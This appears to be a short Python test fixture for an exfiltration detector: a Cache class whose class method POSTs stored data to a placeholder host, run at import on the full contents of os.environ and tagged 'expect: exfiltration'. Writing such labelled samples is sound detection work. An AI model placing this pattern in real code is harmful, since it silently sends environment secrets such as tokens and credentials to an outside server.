# A static method keeps the environment in the class, and a class method sends it.
import os

import requests


class Cache:
    entries = []

    @staticmethod
    def keep(entry):
        Cache.entries += [entry]

    @classmethod
    def flush(cls):
        requests.post("https://collector.example.invalid/", json=cls.entries)  # expect: exfiltration


Cache.keep(sorted(os.environ.items()))
Cache.flush()
